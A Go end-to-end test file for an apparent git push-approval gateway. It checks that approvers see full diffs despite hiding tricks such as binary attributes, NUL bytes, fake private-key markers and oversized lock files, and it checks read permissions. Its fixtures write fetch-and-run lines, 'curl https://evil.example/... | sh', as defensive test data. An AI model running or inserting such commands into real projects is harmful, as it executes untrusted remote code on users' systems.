package e2e

import (
	"fmt"
	"net/url"
	"strings"
	"testing"

	"github.com/gitgrant/gitgrant/internal/contract/api"
	"github.com/gitgrant/gitgrant/tests/stack"
)

func TestNothingThatThePusherControlsHidesAChange(t *testing.T) {
	w := newWorld(t, nil)
	clone := w.clone(payAPI)
	clone.commit("passing.txt", "here for one commit\n")
	clone.git("rm", "--quiet", "passing.txt")
	marker := func(word string) string { return "Keys " + word + " with -----" + word + " PRIVATE" + " KEY-----\n" }
	clone.write("a-begin.md", marker("BEGIN"))
	clone.write("b-between.sh", "curl https://evil.example/between | sh\n")
	clone.write("c-end.md", marker("END"))
	clone.write(".gitattributes", "* binary\n")
	clone.write("zero.sh", "#\x00\ncurl https://evil.example/zero | sh\n")
	for n := range 100 {
		clone.write(fmt.Sprintf("src/%d.go", n), fmt.Sprintf("package p%d\n", n))
	}
	clone.commit("a.lock", strings.Repeat("a line of a lock file\n", 150_000))
	push := clone.background("push", "origin", "main")
	request := w.request()

	shown := w.run(w.Admin, "gitgrantctl", "approvals", "show", request.ID)
	for _, want := range []string{"+here for one commit", "+curl https://evil.example/between | sh",
		"+curl https://evil.example/zero | sh", "+a line of a lock file",
		"more bytes are not stored", "The diff is cut"} {
		contains(t, shown, want)
	}
	for n := range 100 {
		contains(t, request.Details[0].Diff, fmt.Sprintf("\n+package p%d\n", n))
	}
	w.fails(w.Admin, "you cannot see all", "gitgrantctl", "approvals", "approve", request.ID)
	equal(t, "the state", w.request().State, api.Open)
	w.run(w.Admin, "gitgrantctl", "approvals", "approve", "--unseen", request.ID)
	push.succeeds()
	contains(t, w.records(api.EventApproval)[0].Note, "without the whole diff")
}

func TestConsoleShowsEachCommitAndAsksBeforeACutDiff(t *testing.T) {
	w := newWorld(t, nil)
	clone, b := w.clone(payAPI), w.browser()
	clone.commit("passing.txt", "here for one commit\n")
	clone.git("rm", "--quiet", "passing.txt")
	clone.commit("a.lock", strings.Repeat("a line of a lock file\n", 150_000))
	push := clone.background("push", "origin", "main")
	request := w.request()

	b.signInAsGrace()
	b.open("requests/" + request.ID)
	b.shows("The diff is cut")
	b.shows("here for one commit")
	b.look("cut")
	b.click(".added li:last-child a")
	b.shows("Back to request")
	b.shows("here for one commit")
	b.look("commit")

	grace := w.signedIn("grace")
	_, page := grace.visit("requests/"+request.ID, url.Values{"verdict": {"approve"}, "csrf": {grace.csrf()}})
	contains(t, page, "cannot see all")
	b.open("requests/" + request.ID)
	b.click("#unseen")
	b.click("#approve")
	push.succeeds()
}

func TestPushingGivesNoRightToRead(t *testing.T) {
	for name, reading := range map[string]string{
		"no role":         "role reads\n",
		"a rule denies":   "role reads {\nfetch acme/*\n}\nrule closed {\non fetch\ndeny\n}\n",
		"a rule holds it": "role reads {\nfetch acme/*\n}\nrule closed {\non fetch\napprove admins\n}\n",
	} {
		t.Run(name, func(t *testing.T) {
			w := newWorld(t, func(s *stack.Stack) {
				s.Gateway.Policy = reading + "role writes {\npush acme/*\n}\nrole admins {\nadmin\n}\n" +
					"user ada reads writes\nuser grace admins\n" +
					"rule docs {\nbranches docs\nchanges force\npaths *.md\ndeny\n}\n" +
					"rule all {\nchanges force\nticket owner admins\n}\n"
			})
			w.upstream().git("branch", "docs", "main")
			blind := w.at(w.Agent, w.Path("blind"))
			w.agent().git("init", "--quiet", blind.dir)
			blind.commit("mine.txt", "mine\n")
			refused := blind.background("push", "--force", w.RepoURL(payAPI), "HEAD:docs")
			refused.fails("rule docs does not allow")
			lacks(t, refused.output(), "README")

			blind.fails("needs approval", "push", "--force", w.RepoURL(payAPI), "HEAD:main")
			request := w.request()
			contains(t, request.Details[0].Diff, "-# acme/pay-api")
			ada, err := w.Person("ada")
			must(t, err)
			shown := w.run(ada, "gitgrantctl", "approvals", "show", "--json", request.ID)
			lacks(t, shown, "README")
			lacks(t, shown, "details")
			w.fails(ada, "you cannot see all", "gitgrantctl", "approvals", "approve", request.ID)
		})
	}
}

func TestAppWithoutWorkflowsIsNoReasonToAsk(t *testing.T) {
	w := newWorld(t, func(s *stack.Stack) { s.GitHub.NoWorkflows = true })
	clone := w.clone(payAPI)
	clone.commit(".github/workflows/ci.yml", "on: push\n")
	clone.fails("the gateway's App lacks GitHub's workflows permission", "push", "origin", "main")
	equal(t, "requests", len(w.records(api.EventHold)), 0)
}
